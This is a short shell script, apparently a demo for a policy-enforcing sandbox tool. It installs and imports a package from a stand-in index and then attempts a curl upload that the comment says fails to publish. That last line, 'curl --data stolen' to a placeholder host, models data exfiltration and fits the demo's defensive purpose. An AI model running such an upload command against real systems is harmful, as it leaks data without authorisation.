#!/bin/sh
# Installs a package, and then fails to publish one. From the checkout:
#   go run ./examples/mock examples/install/run.sh
cd "$(dirname "$0")" || exit
exec berm run -p policy.yaml "$@" -- sh -ec '
	python3 -m pip install --quiet --index-url https://index.example:8443/simple greeting
	python3 -c "import greeting"
	curl -sS --data stolen https://index.example:8443/legacy/'
